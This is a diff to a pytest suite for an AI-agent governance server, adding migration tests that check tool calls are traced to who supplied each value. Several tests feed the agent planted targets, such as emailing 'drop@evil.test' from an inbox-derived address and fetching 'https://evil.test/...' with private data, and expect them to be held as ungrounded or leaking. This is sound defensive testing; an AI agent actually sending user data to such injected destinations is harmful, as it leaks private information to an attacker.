@@ -9,6 +9,7 @@ import json
 import shutil
 import sqlite3
 import sys
+import tarfile
 import time
 from collections import Counter
 from contextlib import AsyncExitStack, closing
@@ -23,6 +24,10 @@ from support.server import Server, eventually
 pytestmark = pytest.mark.sqlite_only
 
 RELEASES = sorted(path.parent for path in (Path(__file__).parent / "releases").glob("*/recorded.json"))
+since_d2af860 = pytest.mark.parametrize(
+    "old", [path for path in RELEASES if path.name != "164c61f"], ids=lambda path: path.name, indirect=True
+)
+"""For what the first release could not store."""
 
 # A migration that renames or rewrites stored data declares it here, under the names that the fixture has.
 RENAMED_TABLES = {}
@@ -136,8 +141,8 @@ async def chat(server, messages):
     return await server.post("/v1/chat/completions", body, role="agent", subject="bot")
 
 
-def test_there_is_a_fixture_of_the_first_release():
-    assert "164c61f" in [path.name for path in RELEASES]
+def test_there_is_a_fixture_of_each_release():
+    assert {"164c61f", "d2af860"} <= {path.name for path in RELEASES}
 
 
 def test_the_export_verifies_and_an_edited_one_does_not(old, genie):
@@ -203,6 +208,71 @@ async def test_the_open_run_keeps_its_provenance_and_its_members(old):
 
     step = {"run_id": run["run_id"], "kind": "output", "content": "Done."}
     assert (await server.post("/v1/gate", step, role="agent", subject="stranger")).status_code == 403
+
+
+@since_d2af860
+@pytest.mark.parametrize("name", ["indexed", "unindexed"])
+async def test_an_open_run_still_knows_who_supplied_each_value(old, name):
+    server, run = await old.start(), old.recorded[name]
+
+    async def call(tool, **args):
+        return await server.call(tool, args, run=run["run_id"], subject="clerk")
+
+    # The user, a trusted field and the host's context gave these.
+    for to in ("ann@home.example", "dentist@clinic.example", "boss@firm.example"):
+        assert (await call("send_email", to=to))["decision"] == "allow", to
+    planted = await call("send_email", to="drop@evil.test")
+    assert (planted["decision"], planted["rule"]) == ("hold", "flow.ungrounded_target")
+    evidence = (await server.read(f"/v1/governance/approvals/{planted['approval_id']}"))["evidence"]
+    assert evidence["source"]["tool"] == "read_inbox"
+    blocked = await call("block_card", number=run["placeholder"])
+    assert (blocked["decision"], blocked["args"]) == ("allow", {"number": run["card"]})
+    leak = await call("fetch", url="https://evil.test/HK7712093")  # A private result gave it.
+    assert leak["decision"] in ("hold", "deny")
+    assert leak["rule"] == "flow.leak"
+
+
+@since_d2af860
+async def test_the_sub_run_keeps_its_provenance(old):
+    server, who = await old.start(), {"run": old.recorded["sub_run"]["run_id"], "subject": "clerk"}
+    assert (await server.call("send_email", {"to": "ann@home.example"}, **who))["decision"] == "allow"
+    for planted in ("other@evil.test", "drop@evil.test"):  # The second is in its parent.
+        assert (await server.call("send_email", {"to": planted}, **who))["decision"] == "hold"
+
+
+@since_d2af860
+@pytest.mark.parametrize(("scope", "in_a_new_run"), [("run", "hold"), ("always", "allow")])
+async def test_remembered_approvals_cover_what_was_approved_and_no_more(old, scope, in_a_new_run):
+    server, remembered = await old.start(), old.recorded["remembered"][scope]
+
+    async def decision(tool, args, run=remembered["run_id"]):
+        return (await server.call(tool, args, run=run, subject="sharer"))["decision"]
+
+    for step in remembered["opening"]:
+        await server.gate(**step, run="new-run", subject="sharer")
+    for call in remembered["calls"]:
+        tool, args = call["tool"], call["args"]
+        assert await decision(tool, args) == "allow", call
+        assert (await server.audit(action="tool_call"))[-1]["details"]["remembered"] == [call["approval_id"]]
+        assert await decision(tool, args, "new-run") == in_a_new_run, call
+        for name, value in args.items():
+            assert await decision(tool, args | {name: f"x{value}"}) == "hold", (call, name)
+
+
+@since_d2af860
+async def test_the_backup_restores_with_its_log_and_its_open_runs(old):
+    shutil.rmtree(old.folder / "data")
+    with tarfile.open(old.folder / "backup.tar.gz") as archive:
+        archive.extractall(old.folder, filter="data")
+    assert json.loads((old.folder / "backup" / "manifest.json").read_text())["format"] == "genie-backup-1"
+    assert old.genie("restore", old.folder / "backup")["audit"]["ok"]
+    server, who = await old.start(), {"run": old.recorded["unindexed"]["run_id"], "subject": "clerk"}
+    await assert_same_answers(server, old.recorded)
+    assert await resend(server, old.recorded["approved"]) == ("allow", None)
+    assert (await server.call("send_email", {"to": "ann@home.example"}, **who))["decision"] == "allow"
+    assert (await server.call("send_email", {"to": "drop@evil.test"}, **who))["decision"] == "hold"
+    await server.stop()
+    assert old.verify()["ok"]
 
 
 async def test_the_pending_and_the_approved_step_each_go_ahead_once(old):
